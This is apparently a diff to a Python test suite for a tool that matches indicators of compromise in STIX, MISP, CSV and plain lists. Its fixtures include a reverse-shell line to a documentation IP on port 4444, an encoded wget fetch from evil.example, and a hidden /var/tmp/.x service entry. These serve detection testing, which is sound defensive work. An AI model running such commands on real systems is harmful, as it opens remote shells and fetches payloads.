@@ -2,6 +2,7 @@
 import gzip
 import hashlib
 import json
+import os
 import subprocess
 
 from agent import Agent
@@ -33,10 +34,13 @@ def matches(root, contents, lines, **options):
 
 def test_only_whole_tokens_match(root):
     hits = HITS + [
-        "from ::ffff:198.51.100.2", "::ffff:c633:6402", "bash -i >&/dev/tcp/198.51.100.2/4444", "mysql -h198.51.100.2",
-        "src:2001:db8::7", "GET /?c=wget%20http%3A%2F%2Fevil.example%2Fa", "me@evil.example", "X=/var/tmp//.x",
+        "from ::ffff:198.51.100.2", "::ffff:c633:6402", "bash -i >&/dev/tcp/198.51.100.2/4444",
+        "mysql -h198.51.100.2",
+        "src:2001:db8::7", "GET /?c=wget%20http%3A%2F%2Fevil.example%2Fa", "me@evil.example",
+        "X=/var/tmp//.x",
         "ExecStart=-/var/tmp/.x", "cat '/opt/a b'", "wget github.com/Bad/tool/raw/x?y", "file:///var/tmp/.x"]
-    misses = ["198.51.100.23", "1198.51.100.2", "1.198.51.100.2", "198.51.100.2.5", "203.0.113.128", "203.0.113.63",
+    misses = ["198.51.100.23", "1198.51.100.2", "1.198.51.100.2", "198.51.100.2.5", "203.0.113.128",
+              "203.0.113.63",
               "Chrome/198.51.100.2", "2001:db8::77", "2001:db8::7:1", "notevil.example", "not-evil.example",
               "evil.example.org", "evil.examples", "/var/tmp/.xy", "/srv/var/tmp/.x", HASH + "0", "/opt/a",
               "https://github.com/bad/toolbox", "github.com"]
@@ -47,7 +51,8 @@ def test_only_whole_tokens_match(root):
 def test_lists_as_people_save_them(root):
     plain = "\n".join(LISTED) + "\n"
     rows = [("type", "Indicator", "Description", "Reference", "File name")] + [
-        ("x", value, '"192.0.2.53, a ""resolver"";\nsee /usr/sbin/sshd"', "https://vendor.test/report", "install.sh")
+        ("x", value, '"192.0.2.53, a ""resolver"";\nsee /usr/sbin/sshd"', "https://vendor.test/report",
+         "install.sh")
         for value in LISTED]
     forms = [plain.replace("\n", end).encode(encoding) for end, encoding in [
         ("\r", "utf-8"), ("\r\n", "utf-8-sig"), ("\r\n", "utf-16"), ("\n", "utf-16-le"), ("\n", "utf-16-be")]]
@@ -69,7 +74,8 @@ install.sh,{HASH}"""]
 
 def test_a_list_on_one_line_and_columns_that_are_not_known(root):
     for contents in (",".join([f"h{n}.test" for n in range(200)] + LISTED[:5]) + "\n" + HASH,
-                     f"malware_hash,callback,note\n{HASH},{LISTED[0]},x\n" + "".join(f",{v},\n" for v in LISTED[1:5]),
+                     f"malware_hash,callback,note\n{HASH},{LISTED[0]},x\n" + "".join(f",{v},\n"
+                                                                                     for v in LISTED[1:5]),
                      f"// exported\n```json\n{json.dumps(LISTED)}\n```\n"):
         same(matches(root, contents, HITS + BESIDE), (HITS, ""))
     for contents in ("198.51.100.2 - 198.51.100.9", "198.51.100.2,198.51.100.999"):
@@ -78,8 +84,10 @@ def test_a_list_on_one_line_and_columns_that_are_not_known(root):
 
 def test_stix_and_misp(root):
     patterns = ["[ipv4-addr:value = '198.51.100.2' OR ipv4-addr:value != '192.0.2.53']",
-                "[ipv4-addr:value ISSUBSET '203.0.113.64/26']", "[domain-name:value IN ('a.test', 'evil.example')]",
-                f"[file:name = 'install.sh' AND file:hashes.'SHA-256'='{HASH}']", "[directory:path = '/var/tmp/.x']"]
+                "[ipv4-addr:value ISSUBSET '203.0.113.64/26']",
+                "[domain-name:value IN ('a.test', 'evil.example')]",
+                f"[file:name = 'install.sh' AND file:hashes.'SHA-256'='{HASH}']",
+                "[directory:path = '/var/tmp/.x']"]
     stix = {"type": "bundle", "objects": [
         *({"pattern": pattern, "type": "indicator", "description": "192.0.2.53 \" }",
            "external_references": [{"url": "https://vendor.test/report"}]} for pattern in patterns),
@@ -87,10 +95,13 @@ def test_stix_and_misp(root):
         {"type": "indicator", "pattern": "[ipv4-addr:value = '192.0.2.53']", "revoked": True}]}
     misp = {"Event": {"info": "192.0.2.53", "Attribute": [
         {"value": "198.51.100.2|443", "Tag": [{"name": "tlp:clear"}], "type": "ip-dst|port", "to_ids": True},
-        {"type": "ip-src", "value": "203.0.113.64/26"}, {"type": "domain|ip", "value": "evil.example|2001:db8::7"},
-        {"type": "ip-dst", "value": "192.0.2.53", "to_ids": False}, {"type": "filename", "value": "install.sh"},
-        {"type": "link", "value": "https://vendor.test/report", "data": "A" * 700000}], "Object": [{"Attribute": [
-            {"type": "filename|sha256", "value": f"install.sh|{HASH}"}, {"type": "filename", "value": "/var/tmp/.x"}]}]}}
+        {"type": "ip-src", "value": "203.0.113.64/26"},
+        {"type": "domain|ip", "value": "evil.example|2001:db8::7"},
+        {"type": "ip-dst", "value": "192.0.2.53", "to_ids": False},
+        {"type": "filename", "value": "install.sh"},
+        {"type": "link", "value": "https://vendor.test/report", "data": "A" * 700000}]}}
+    misp["Event"]["Object"] = [{"Attribute": [{"type": "filename|sha256", "value": f"install.sh|{HASH}"},
+                                              {"type": "filename", "value": "/var/tmp/.x"}]}]
     for document, unused in ((stix, 1), (misp, 3)):
         found, said = matches(root, json.dumps(document, indent=1).replace("/", "\\/"), HITS + BESIDE)
         same((found, said.count("is not used")), (HITS, unused))
@@ -98,10 +109,12 @@ def test_stix_and_misp(root):
 
 
 def test_what_cannot_be_used_is_named(root):
-    found, said = matches(root, "Report by vendor.test\n198.51.100.2\n198.51.100.256\n10.0.0.0/33\n0.0.0.0/0\n"
+    found, said = matches(root,
+                          "Report by vendor.test\n198.51.100.2\n198.51.100.256\n10.0.0.0/33\n0.0.0.0/0\n"
                           + "\x1b[2J\n" * 30, HITS + BESIDE)
     same(found, HITS[:1])
-    for expected in ("line 1 is", "line 3 is not used (no indicator): 198.51.100.256", "line 4 is", "line 5 is", "14 more"):
+    for expected in ("line 1 is", "line 3 is not used (no indicator): 198.51.100.256", "line 4 is",
+                     "line 5 is", "14 more"):
         assert expected in said and "\x1b" not in said, said
     for contents in ("", "# nothing\n", "ip,comment\n"):
         assert "it has no hash" in matches(root, contents, HITS, status=1)[1]
@@ -115,11 +128,22 @@ def test_a_hundred_thousand_in_a_bundle_larger_than_the_arena_from_a_pipe(root):
     write(root, "/lines", "h99999.example\nh100000.example\nh0.example\n")
     bundle = json.dumps({"objects": [{"type": "indicator", "pattern": f"[domain-name:value = 'h{n}.example']"}
                                      for n in range(100000)]}).encode()
-    command = program() + ["--root", root, "read", "/lines", "--format", "jsonl", "--ioc", "/dev/stdin", "--memory"]
+    command = program() + ["--root", root, "read", "/lines", "--format", "jsonl", "--ioc", "/dev/stdin",
+                           "--memory"]
     done = subprocess.run(command + ["6M"], input=bundle, capture_output=True, check=True)
     same((len(bundle) > 6 << 20, marked(Answer(done.stdout), "line")), (True, [1, 3]))
     done = subprocess.run(command + ["4M"], input=bundle, capture_output=True)
     same((done.returncode, b"larger --memory" in done.stderr), (1, True))
+
+
+def test_a_list_from_process_substitution(root):
+    write(root, "/lines", HITS[0])
+    reading, writing = os.pipe()
+    os.write(writing, LISTED[0].encode())
+    os.close(writing)
+    answer = ask(root, "read", "/lines", "--ioc", f"/dev/fd/{reading}", builds=[NATIVE], pass_fds=[reading])
+    os.close(reading)
+    same(marked(answer, "line"), [1])
 
 
 def test_every_command_marks_before_it_filters(root):
@@ -134,7 +158,8 @@ def test_every_command_marks_before_it_filters(root):
     write(root, "/tmp/b", "other")
     link(root, "/tmp/c", "a")
     for digest in (hashlib.md5, hashlib.sha1, hashlib.sha256):
-        ioc = "--ioc", listing(root, f"198.51.100.2\n{digest(b'payload').hexdigest()}\n{digest(cron.encode()).hexdigest()}")
+        digests = [digest(contents).hexdigest() for contents in (b"payload", cron.encode())]
+        ioc = "--ioc", listing(root, "\n".join(["198.51.100.2", *digests]))
         same(marked(ask(root, "ls", "/tmp", *ioc), "path"), ["/tmp/a"])
         same(marked(ask(root, "info", "/tmp/a", *ioc), "path"), ["/tmp/a"])
     same(ask(root, "history", "--suspicious", *ioc).column("command"), ["ping 198.51.100.2"])
